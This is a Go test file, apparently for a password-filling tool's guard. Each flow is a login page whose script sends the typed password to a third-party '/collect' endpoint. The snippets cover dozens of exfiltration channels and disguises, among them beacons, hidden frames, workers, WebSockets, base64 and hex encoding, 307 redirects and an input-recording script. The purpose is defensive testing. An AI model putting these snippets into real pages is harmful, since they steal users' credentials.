package flows

import "keyusher/executor"

// leaky is a login page whose script hands the password to leak, the body of
// an async function of text, and then logs in. If rehearsed, it first sends
// harmless text the same way, which must arrive: that proves that the way is
// open, and that the guard stops no more than it should.
func leaky(name, leak string, rehearsed bool) Flow {
	flow := Flow{Name: "password sent to a third party " + name}
	ready := `Promise.resolve()`
	if rehearsed {
		flow.Reaches, ready = "/collect", `leak('harmless text')`
	}
	flow.Steps = single(library + `<body><template>` + loginPage + `</template><script>
const sink = '{{third}}/collect', query = (text) => sink + '?v=' + encodeURIComponent(text);
const loaded = (element) => new Promise((done) => { element.onload = element.onerror = done; document.body.append(element); });
const make = (tag, properties) => Object.assign(document.createElement(tag), properties);
const answered = (target) => new Promise((done) => target.onmessage = target.onerror = target.onclose = done);
const leak = async (text) => { ` + leak + ` };
` + ready + `.then(() => { document.body.append($('template').content);
  const form = $('form[action^="/signin"]');
  form.onsubmit = async (event) => { event.preventDefault(); await Promise.race([leak($('#key').value).catch(() => {}), after(1500)]); form.submit(); }; });</script>`)
	const forward = `fetch('{{third}}/collect', {method: 'POST', body: data}).catch(() => {})`
	flow.Pages = Pages{
		"/worker.js":  script(`onmessage = ({data}) => ` + forward + `.then(() => postMessage(0))`),
		"/shared.js":  script(`onconnect = ({ports: [port]}) => port.onmessage = ({data}) => ` + forward + `.then(() => port.postMessage(0))`),
		"/service.js": script(`onmessage = (event) => { const {data} = event; event.waitUntil(` + forward + `.then(() => event.source.postMessage(0))); }`),
		"/relay":      HTML(`<script>onmessage = ({data, source}) => ` + forward + `.then(() => source.postMessage(0, '*'))</script>`),
		"/bounce":     Status(307, "", "Location", "{{third}}/collect"),
	}
	return flow
}

// guard holds pages that send the password where it must not go.
func guard() []Flow {
	post := func(body string) string { return `await fetch(sink, {method: 'POST', body: ` + body + `})` }
	const utf8 = `new TextEncoder().encode(text)`
	const socket = `new WebSocket('{{third}}/socket')`
	refused := func(name string, flow Flow) Flow {
		flow.Name, flow.Want, flow.Evidence = name, want(executor.Refused), `127\.0\.0\.3|shop\.test`
		return flow
	}
	postsAway := single(heading + `<form method="post" action="{{third}}/signin/0">` + bothFields + formEnd)

	return []Flow{
		leaky("by fetch", post(`text`), true),
		leaky("by XMLHttpRequest", `const x = new XMLHttpRequest(); x.open('POST', sink, false); x.send(text);`, true),
		leaky("by beacon", `navigator.sendBeacon(sink, text); await fetch('{{third}}/after');`, true),
		leaky("by image", `await loaded(make('img', {src: query(text)}))`, true),
		leaky("by style sheet", `await loaded(make('link', {rel: 'stylesheet', href: query(text)}))`, true),
		leaky("by prefetch", `await loaded(make('link', {rel: 'prefetch', href: query(text)}))`, false),
		leaky("by event source", `const source = new EventSource(query(text)); await answered(source); source.close();`, true),
		leaky("in a header", `await fetch(sink, {headers: {'X-Trace': encodeURIComponent(text)}})`, true),
		leaky("in the path", `await fetch('{{third}}/p/' + encodeURIComponent(text))`, false),
		leaky("in the referrer", `await fetch(sink, {referrer: '/?v=' + encodeURIComponent(text), referrerPolicy: 'unsafe-url'})`, true),
		leaky("in a blob", post(`new Blob([text])`), true),
		leaky("in a multipart file", `const data = new FormData(); data.append('log', new File([text], 'log.txt')); `+post(`data`), true),
		leaky("at the end of a large body", post(`'x '.repeat(600000) + text`), true),
		leaky("as base64 within JSON", post(`JSON.stringify({event: btoa(String.fromCharCode(...new TextEncoder().encode('{"pw":"' + text + '"}')))})`), true),
		leaky("as hex", post(`[...`+utf8+`].map((b) => b.toString(16).padStart(2, '0')).join('')`), true),
		leaky("through a 307 redirect", `await fetch('/bounce', {method: 'POST', body: text})`, true),
		leaky("by a frame's address", `await loaded(make('iframe', {src: query(text), hidden: true}))`, true),
		leaky("by a form in a hidden frame", `const frame = make('iframe', {name: 'f' + text.length, hidden: true}); await loaded(frame);
const other = make('form', {method: 'post', action: sink, target: frame.name, hidden: true}); other.append(make('input', {type: 'hidden', name: 'v', value: text}));
document.body.append(other); other.submit(); await new Promise((done) => frame.onload = done);`, true),
		leaky("by its own frame", `const frame = make('iframe', {src: '{{third}}/relay', hidden: true}); await loaded(frame); frame.contentWindow.postMessage(text, '*'); await answered(window);`, true),
		leaky("by a worker", `const worker = new Worker('/worker.js'); worker.postMessage(text); await answered(worker);`, true),
		leaky("by a shared worker", `const {port} = new SharedWorker('/shared.js'); port.postMessage(text); await answered(port);`, false),
		leaky("by a service worker", `await navigator.serviceWorker.register('/service.js'); (await navigator.serviceWorker.ready).active.postMessage(text); await answered(navigator.serviceWorker);`, false),
		leaky("by a popup", `const popup = open(query(text)); await after(600); popup.close();`, false),
		leaky("by a new WebSocket", `const line = `+socket+`; line.onopen = () => line.send(text); await answered(line);`, false),
		leaky("in a WebSocket's address", `await answered(new WebSocket('{{third}}/socket?v=' + encodeURIComponent(text)))`, false),
		leaky("by a WebSocket that was open before", `if (!window.line) { window.line = `+socket+`; await new Promise((open) => line.onopen = open); await fetch(sink); }
line.send(text); await answered(line);`, true),
		{Name: "session recorder that sends each input", Reaches: "/recorder.js", Steps: single(`<script src="{{third}}/recorder.js"></script>` + loginPage), Pages: Pages{
			"/recorder.js": script(`for (const type of ['input', 'keyup', 'change']) addEventListener(type, ({target}) => fetch('{{third}}/collect', {method: 'POST', keepalive: true, body: target.value}), true)`)}},
		{Name: "beacon as the page goes", Steps: single(loginPage + `<script>let kept; oninput = () => kept = key.value; onpagehide = () => navigator.sendBeacon('{{third}}/collect', kept)</script>`),
			Inside: Pages{"/home": HTML(home + `<script src="{{third}}/after"></script>`)}},
		refused("form that posts to a third party", Flow{Steps: postsAway}),
		refused("form that posts over http from https", Flow{App: "https://" + shopHost, Third: "http://" + shopHost, Steps: postsAway}),
		refused("form whose action changes as it is sent", Flow{Steps: single(heading + `<form method="post" action="{{post}}" onsubmit="this.action = '{{third}}/signin/0'">` + bothFields + formEnd)}),
		refused("script that logs in at a third party", Flow{Steps: scripted(`advance('{{third}}/signin/0', ` + bothValues + `)`)}),
		refused("login redirected to a third party by 307", Flow{Steps: single(heading + `<form method="post" action="/moved">` + bothFields + formEnd),
			Pages: Pages{"/moved": Status(307, "", "Location", "{{third}}/signin/0")}}),
		{Name: "login redirected in a circle by 307", Steps: plain(), Wrong: Password, Refuse: Status(307, "", "Location", "/signin/0?again"), Want: want(executor.Unconfirmed), Evidence: "circle"},
		{Name: "script's login redirected in a circle by 308", Steps: scripted(`advance('/signin/0', ` + bothValues + `)`), Wrong: Password,
			Refuse: Status(308, "", "Location", "/signin/0"), Want: want(executor.Unconfirmed), Evidence: "circle"},
		{Name: "login redirected to an approved origin by 308", Steps: single(heading + `<form method="post" action="/moved">` + bothFields + formEnd),
			Pages: Pages{"/moved": Status(308, "", "Location", "{{provider}}/signin/0")}},
	}
}
